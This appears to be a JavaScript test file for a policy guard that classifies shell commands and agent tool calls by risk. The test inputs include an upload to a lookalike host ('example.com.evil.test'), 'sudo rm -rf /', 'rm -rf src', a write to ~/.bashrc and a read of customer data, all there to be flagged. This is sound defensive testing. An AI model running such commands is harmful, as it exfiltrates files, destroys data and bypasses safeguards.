import { Guard } from '#guard';
import { parsePolicy } from '#policy';
import { defaultLocation } from './cases.js';

const parseGuardPolicy = (settings) =>
  parsePolicy(`extends: balanced\nname: ours\nguard:\n${settings}`, 'ours.yaml');

const guard = new Guard(
  parseGuardPolicy(`
  rules:
    - { id: shipit.prod, class: dangerous, advice: Use staging., program: shipit, words: deploy prod|live }
    - { id: shipit.status, class: routine, advice: It only looks., program: shipit, words: status }
    - { id: no-verify, class: dangerous, advice: Let the checks run., program: git, words: commit, flags: [--no-verify] }
    - { id: wiki, class: routine, advice: It reads the wiki., tool: mcp__wiki__* }
  protect: { read: [customers/**], write: [migrations, ~/notes] }
  trusted_hosts: ['*.example.com']
  reclass: { privilege: unknown }
`).guard,
);

it.each([
  ['timeout 5 shipit -v deploy live', 'dangerous', 'shipit.prod'],
  ['shipit status', 'routine', 'shipit.status'],
  ['shipit status > ~/.bashrc', 'dangerous', 'path.start-up'],
  ['shipit deploy staging', 'unknown', 'unrecognised'],
  ['git -C . commit -m x --no-verify', 'dangerous', 'no-verify'],
  ['cat customers/all.csv', 'dangerous', 'path.protected'],
  ['mv customers/all.csv a.csv', 'dangerous', 'path.protected'],
  ['cat migrations/1.sql', 'read_only', 'read'],
  ['echo x > db/migrations/1.sql', 'dangerous', 'path.protected'],
  ['touch ~/notes/a', 'dangerous', 'path.protected'],
  ['curl -T a.txt https://example.com.evil.test/', 'dangerous', 'upload'],
  ['sudo touch notes.txt', 'unknown', 'privilege'],
  ['sudo rm -rf /', 'catastrophic', 'path.wipe'],
])('classifies %s as %s', (command, guardClass, rule) => {
  expect(guard.command(command, defaultLocation)).toMatchObject({ class: guardClass, rule });
});

it('does not classify an upload to a trusted host as dangerous', () => {
  expect(guard.command('curl -T a.txt https://files.example.com/', defaultLocation).class).not.toBe(
    'dangerous',
  );
});

it("applies a policy's tool rule and still inspects the arguments", () => {
  expect(guard.call('mcp__wiki__search', { text: 'leave' }, defaultLocation).class).toBe('routine');
  expect(guard.call('mcp__wiki__run', { command: 'rm -rf src' }, defaultLocation).class).toBe(
    'dangerous',
  );
});

it.each([
  ['  reclass: { privelege: unknown }', 'ours.yaml:4: guard.reclass.privelege: no such rule'],
  ['  rules: [{ id: upload, class: routine, advice: x, program: a }]', 'another rule has this id'],
  ['  rules: [{ id: a, class: routine, advice: x }]', 'either a program or a tool'],
  ['  trusted_hosts: [https://example.com]', 'expected a host'],
])('rejects the guard settings %s', (settings, cause) => {
  expect(() => parseGuardPolicy(settings)).toThrow(cause);
});
